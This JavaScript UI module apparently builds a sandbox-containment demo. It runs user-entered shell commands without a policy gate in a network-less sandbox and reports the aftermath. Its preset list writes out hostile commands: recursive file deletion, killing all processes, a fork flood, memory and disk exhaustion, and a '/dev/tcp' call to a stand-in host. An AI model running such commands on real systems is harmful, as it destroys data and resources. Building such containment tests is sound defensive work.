// Hostile input: any command with no gate, and what is left afterwards.

import { post } from "../lib/api.js";
import { code, fill, h } from "../lib/dom.js";
import { count, duration, size } from "../lib/format.js";
import { area, form, presets } from "../lib/forms.js";
import { icon } from "../lib/icons.js";
import { action, badge, block, empty, panel, waiting } from "../lib/parts.js";
import { sealedLink } from "../lib/seal.js";

/** @import { Child } from "../lib/dom.js" */
/** @import { Tone } from "../lib/parts.js" */
/** @import { Drill, Route } from "../lib/types.js" */

/** Every hog is bounded. @type {[string, string][]} */
const EXAMPLES = [
  ["Delete files", 'rm -rfv /work/* "$HOST_FILE"'],
  ["Kill everything", "sleep 60 & kill -9 -1; kill -9 $$"],
  ["Fork 500 times", "for i in $(seq 500); do sleep 5 & done; wait"],
  ["Take 1 GiB", "head -c 1G /dev/zero | tail"],
  ["Fill the disk", "head -c 1G /dev/zero > big; sleep 2"],
  ["Call home", "echo hello > /dev/tcp/drill.example.invalid/80"],
];

/** @param {Child} name @param {string} fate @param {Tone} [tone] */
const fate = (name, fate, tone) => h("li", "fate", h("span", "", name), badge(fate, tone));

/** @param {Drill} drill */
function aftermath({ sandbox, limits, output, output_bytes, programs, refused, inside, host, neighbour_alive, receipt }) {
  const { exit_code, limit_hit, survivors, mechanisms = {} } = sandbox;
  const end = limit_hit ? `${limit_hit} limit` : exit_code > 128 ? `killed by signal ${exit_code - 128}` : `exit ${exit_code}`;
  return [
    h("h3", "", "Inside the sandbox"),
    h("ul", "rows boxed",
      fate(["The command", limit_hit && mechanisms[limit_hit] && h("small", "", ` held by ${mechanisms[limit_hit]}`)], end, exit_code === 0 && !limit_hit ? "plain" : "bad"),
      fate(`The ${count(programs, "program")} that it started`, survivors ? `${survivors} survived` : "none left", survivors ? "bad" : "plain"),
      inside.map(({ name, state }) => fate(code(name), state))),
    h("h3", "", "Outside"),
    h("ul", "rows boxed",
      fate(["The host's file at ", code(host.name)], host.state),
      fate("A second sandbox beside it", neighbour_alive ? "kept running" : "died", neighbour_alive ? "good" : "bad"),
      fate("This console", "kept running", "good")),
    output && block(output, "output"),
    h("small", "",
      `${duration(sandbox.duration_ns)} in a ${sandbox.tier} sandbox with ${size(Number(limits.memory))} of memory, ${limits.pids} processes, ${size(Number(limits.disk))} of disk and ${limits.timeout}. `,
      `It printed ${size(output_bytes)}, and the walls refused ${count(refused, "change")}.`),
    h("div", "row", badge("CONTAINED", "info"), sealedLink(receipt)),
  ];
}

/** @param {Route} route */
export function drill({ status }) {
  const command = area({ "aria-label": "Command", rows: 6, placeholder: "rm -rf /work" });
  const result = h("div", { class: "stack", id: "aftermath", "aria-live": "polite" },
    empty("sandbox", "See what dies and what keeps running", "The sandbox gets three files to destroy. A file on the host and a second sandbox stand beside it."));
  const run = action([icon("play"), "Run with no gate"], result, async () => {
    fill(result, waiting("Running"));
    fill(result, aftermath(await post("/drills", { command: command.value })));
  }, "primary");
  return h("div", "columns",
    panel("Hostile input", badge("no gate", "warn"), form(run,
      h("p", "dim", `No policy reads this command. Bash runs it in a throwaway ${status.tier} sandbox with no network, so only the walls hold it.`),
      command, presets(EXAMPLES, (example) => (command.value = example)), h("div", "row", run, h("kbd", "", "Ctrl Enter")))),
    panel("Aftermath", null, result));
}
